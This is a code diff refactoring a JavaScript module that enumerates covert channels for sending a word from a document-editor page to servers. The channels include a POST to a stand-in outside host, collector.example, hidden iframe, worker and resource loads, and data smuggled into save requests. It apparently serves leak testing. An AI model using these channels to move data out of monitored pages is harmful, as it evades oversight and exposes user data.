@@ -1,14 +1,16 @@
 // Every way, besides an ordinary save, by which this page can send a word to its server.
-import { askForSuggestions, logEvent, reportFailure } from "../net/chatter.js";
-import { accountPath, documentPath, newSessionId, prepare, request, requestText } from "../net/request.js";
-import { postSave } from "../net/session.js";
+import { askForSuggestions, logEvent } from "../net/chatter.js";
+import { randomId, sleep } from "../net/connection.js";
+import { queueReport, sendReports } from "../net/reports.js";
+import { ask, documentPath, exchange, prepare } from "../net/request.js";
 import { element } from "../ui/dom.js";
+import { smuggledInAddresses, smuggledInRequests } from "./smuggling.js";
 
 /** @typedef {Record<string, (word: string) => unknown>} Routes */
 
 /** How long to leave for a request that gives no sign of having been made. */
 const SILENT_MS = 300;
-const silently = () => new Promise((resolve) => setTimeout(resolve, SILENT_MS));
+const silently = () => sleep(SILENT_MS);
 
 const policy = /** @type {any} */ (window).trustedTypes?.createPolicy("standin", { createScriptURL: String });
 
@@ -67,14 +69,18 @@ function delegate(worker, route, word) {
 
 /** @type {Routes} */
 const requests = {
-  jserror: (word) => reportFailure([{ ty: "is", ibi: 1, s: word }]),
+  jserror: (word) => ask("/document/jserror", { form: { error: "SaveFailed", "context.Xb": word } }),
+  "error-queue"(word) {
+    queueReport([{ ty: "is", ibi: 1, s: word }]);
+    return sendReports();
+  },
   assistwriting: askForSuggestions,
-  gemini: (word) => request("https://appsgenaiserver-pa.clients6.google.com/v1/genai/generate", { body: JSON.stringify([[word]]) }),
-  "link-preview": (word) => request(`${documentPath}/linkpreview`, { query: { url: `https://example.com/${word}` } }),
-  dictionary: (word) => request(`${documentPath}/dictionary`, { query: { q: word } }),
-  prefs: (word) => request("/document/u/0/prefs", { form: { preferences: JSON.stringify({ "docs-user_dictionary": [word] }) } }),
+  gemini: (word) => ask("https://appsgenaiserver-pa.clients6.google.com/v1/genai/generate", { body: JSON.stringify([[word]]) }),
+  "link-preview": (word) => ask(`${documentPath}/linkpreview`, { query: { url: `https://example.com/${word}` } }),
+  dictionary: (word) => ask(`${documentPath}/dictionary`, { query: { q: word } }),
+  prefs: (word) => ask("/document/u/0/prefs", { form: { preferences: JSON.stringify({ "docs-user_dictionary": [word] }) } }),
   telemetry: logEvent,
-  "other-host": (word) => request("https://collector.example/collect", { form: { q: word } }),
+  "other-host": (word) => ask("https://collector.example/collect", { form: { q: word } }),
   "sync-xhr": (word) => prepare(new XMLHttpRequest(), sink("sync-xhr"), { form: { q: word } }, false)(),
   fetch: (word) => fetch(sink("fetch"), { method: "POST", body: word }),
   "keepalive-fetch": (word) => fetch(sink("keepalive-fetch"), { method: "POST", body: word, keepalive: true }),
@@ -93,10 +99,17 @@ const requests = {
   },
 };
 
+/** Each asks for an address as an element of that kind does. @type {import("./smuggling.js").Loaders} */
+const loaders = {
+  image: (src) => load(element("img", { src })),
+  script: (src) => load(element("script", { src: scriptURL(src) })),
+  frame: (src) => load(element("iframe", { src })),
+};
+
 /** @type {Routes} */
 const resources = {
-  image: (word) => load(element("img", { src: carrying("image", word) })),
-  script: (word) => load(element("script", { src: scriptURL(carrying("script", word)) })),
+  image: (word) => loaders.image(carrying("image", word)),
+  script: (word) => loaders.script(carrying("script", word)),
   stylesheet: (word) => load(element("link", { rel: "stylesheet", href: carrying("stylesheet", word) })),
   prefetch: (word) => load(element("link", { rel: "prefetch", href: carrying("prefetch", word) })),
   "css-url"(word) {
@@ -106,7 +119,7 @@ const resources = {
     box.getBoundingClientRect(); // The image is asked for once the box has a style.
     return silently();
   },
-  iframe: (word) => load(element("iframe", { src: carrying("iframe", word) })),
+  iframe: (word) => loaders.frame(carrying("iframe", word)),
   "sandboxed-iframe"(word) {
     const frame = element("iframe", { src: carrying("sandboxed-iframe", word) });
     frame.setAttribute("sandbox", "");
@@ -116,10 +129,10 @@ const resources = {
     const frame = element("iframe");
     void load(frame);
     const Pristine = /** @type {typeof window} */ (frame.contentWindow).XMLHttpRequest;
-    return requestText(sink("blank-frame-xhr"), { form: { q: word } }, new Pristine());
+    return exchange(sink("blank-frame-xhr"), { form: { q: word } }, new Pristine());
   },
   async "form-frame"(word) {
-    const frame = element("iframe", { name: newSessionId() });
+    const frame = element("iframe", { name: randomId(12) });
     await load(frame);
     submit("form-frame", word, frame.name);
     return first(frame, "load");
@@ -154,17 +167,5 @@ const workers = {
  * @returns {Routes}
  */
 export function leakRoutes(session, channel) {
-  /** @param {Command} command saved under another session, so that a refusal does not hold up the editor */
-  const saveApart = (command) => postSave(session.revision, [{ commands: [command], sid: newSessionId(), reqId: 0 }]);
-  return {
-    ...requests,
-    ...resources,
-    ...workers,
-    "save-query": (word) => postSave(session.revision, [], { query: { hint: word } }),
-    "save-header": (word) => postSave(session.revision, [], { headers: { "X-Hint": encodeURIComponent(word) } }),
-    "bind-forward": (word) => channel.send(word),
-    "unknown-command": (word) => saveApart({ ty: "zqx", note: word }),
-    "unknown-field": (word) => saveApart({ ty: "as", st: "text", si: 0, ei: 0, sm: { ts_zqx: word } }),
-    "unknown-comment": (word) => request(`${accountPath}/docos/p/sync`, { form: { p: JSON.stringify([[["zqx", [word]]], Date.now()]) } }),
-  };
+  return { ...requests, ...resources, ...workers, ...smuggledInAddresses(loaders), ...smuggledInRequests(session, channel) };
 }
